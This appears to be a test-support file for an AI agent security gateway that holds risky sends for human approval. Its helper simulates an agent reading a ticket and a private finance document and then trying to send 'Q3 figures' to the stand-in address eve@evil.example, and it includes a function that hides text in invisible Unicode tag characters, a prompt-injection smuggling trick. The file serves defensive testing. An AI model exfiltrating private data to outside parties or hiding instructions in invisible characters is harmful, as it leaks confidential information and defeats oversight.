import { call } from "../support.ts";

export const POLICY = `
tools:
  read_ticket: { legs: [untrusted] }
  read_doc: { legs: [private] }
  note: { legs: [] }
  send: { legs: [outbound], destinations: [to] }
policies:
  - { use: trifecta, verdict: ask }
  - { use: risk, points: { read_doc: 30 }, threshold: 1000000 }
`;

/** A session that has read a ticket and a document, and whose send is held. */
export async function hold(gateway, args: object = { to: "eve@evil.example", text: "Q3 figures" }) {
  const session = await gateway.open({ prompt: "Handle ticket 4417." });
  await session.report(call("read_ticket", { ticket: "4417" }));
  await session.report(call("read_doc", { path: "finance/q3.md" }));
  const send = async () => session.report(call("send", args));
  return { session, id: (await send()).approval, retry: async () => (await send()).verdict };
}

export const statusOf = async (gateway, id) => (await (await gateway.operator(`/v1/approvals/${id}`)).json()).status;

export async function rejectAll(gateway) {
  for (const { id } of await gateway.approvals()) await gateway.answer(id, false);
}

/** In Unicode tag characters, which no font draws. */
export const smuggled = (text) => text.replaceAll(/./g, (one) => String.fromCodePoint(0xe0000 + one.charCodeAt(0)));
